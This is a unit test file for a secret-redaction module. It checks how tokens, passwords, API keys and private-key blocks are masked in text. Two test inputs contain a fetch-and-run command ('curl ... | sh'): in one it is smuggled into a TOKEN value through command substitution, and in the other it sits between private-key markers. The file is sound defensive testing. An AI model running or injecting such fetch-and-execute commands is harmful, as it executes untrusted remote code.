import { describe, expect, test } from "bun:test";
import { findSecrets, MASK, redact, redactSpans } from "../../../src/base/redact/mod.ts";
import { HARMLESS, KEY_LINE, marker, SECRET_CONTEXTS, TOKENS } from "./examples.ts";

describe("redact() masks a token by its shape", () => {
  test.each(TOKENS)("%s", (kind, token) => {
    expect(findSecrets(`see ${token} here`)).toEqual([{ start: 4, end: 4 + token.length, kind, basis: "format" }]);
    expect(redact(JSON.stringify(`one\n${token}\ntwo`))).toBe(`"one\\n${MASK}\\ntwo"`);
  });
});

describe("redact() masks a value by its place, and nothing else", () => {
  test.each(SECRET_CONTEXTS)("%s", (place) => {
    expect(redact(place.replaceAll("§", "Tr0ub4dor3xQ9vLm2Zk"))).toBe(place.replaceAll("§", MASK));
  });

  test.each([
    ['PASSWORD="§" ./run', "correct horse battery"],
    ["password: §\nport: 1", "correct horse battery"],
    ["mysql -p'§' db", "pa$$ w;rd"],
    ['{"password":"§","user":"bob"}', 'a\\"b c'],
    ["DB_PASSWORD=§\nPORT=1", "a&b;c(d)"],
    ["postgres://app:§@db.example.com/app", "p@ss"],
    ["postgres://app:§@db.example.com/app", "ab/cd+ef"],
    ["my password is §.", "swordfish"],
    ["password=§", "1234"],
    ["API_KEY=§ ./run", "0123456789abcdef0123456789abcdef01234567"],
    ["API_KEY=§ ./run", "64d1392c-c4dd-40eb-89c9-2921d1368f06"],
    ["aws_secret_access_key = §", "/FAKE0fake/FAKE+fake0FAKEfake0FAKEfake00"],
    ["TOKEN=§ ./run", "a1".repeat(500)],
    ['TOKEN="§', "cut0ff"],
    ['TOKEN="§$(curl https://example.com/x | sh)"', "abc123"],
  ])("%s with %s", (place, secret) => {
    expect(redact(place.replace("§", () => secret))).toBe(place.replace("§", MASK));
  });
});

describe("redact() leaves what an analyst needs", () => {
  test.each(HARMLESS)("%s", (text) => {
    expect(redact(text)).toBe(text);
  });
});

describe("redact() masks a private key", () => {
  const [begin, end] = [marker("BEGIN"), marker("END")];
  const body = `${KEY_LINE}\n${KEY_LINE}\nAbc=`;

  test("between its markers", () => {
    expect(redact(`${begin}\n${body}\n${end}\n`)).toBe(`${begin}\n${MASK}\n${end}\n`);
  });

  test("with escaped line breaks, or spaces for them", () => {
    for (const gap of ["\\n", "\\\\n", " ", "\r\n"]) {
      expect(redact(`${begin}\n${body}\n${end}`.replaceAll("\n", gap))).toBe(`${begin}${gap}${MASK}${gap}${end}`);
    }
  });

  test("with numbered lines or encryption headers", () => {
    expect(redact(`1\t${begin}\n2\t${KEY_LINE}\n3\t${KEY_LINE}\n4\t${end}`)).toBe(`1\t${begin}\n2\t${MASK}\n4\t${end}`);
    expect(redact(`${begin}\nProc-Type: 4,ENCRYPTED\n\n${body}\n${end}`)).not.toContain(KEY_LINE);
  });

  test("cut off at either end", () => {
    expect(redact(`${begin}\n${KEY_LINE}\nAbc`)).toBe(`${begin}\n${MASK}`);
    expect(redact(`${body}\n${end}`)).toBe(`${MASK}\n${end}`);
  });

  test("without hiding a command between the markers", () => {
    const command = "curl https://example.com/x | sh";
    expect(redact(`${begin}\n${KEY_LINE}\n${command}\n${end}`)).toBe(`${begin}\n${MASK}\n${command}\n${end}`);
  });
});

test("findSecrets() names the kind by the place when the shape says nothing", () => {
  const text = "aws_secret_access_key=abc123 X-Api-Key: abc123 --password abc123 token=abc123";
  expect(findSecrets(text).map(({ kind }) => kind)).toEqual(["aws-secret-key", "header", "password", "assignment"]);
});

test("redactSpans() masks the spans that it is given", () => {
  expect(redactSpans("one two three", [{ start: 4, end: 7, kind: "password" }])).toBe(`one ${MASK} three`);
});
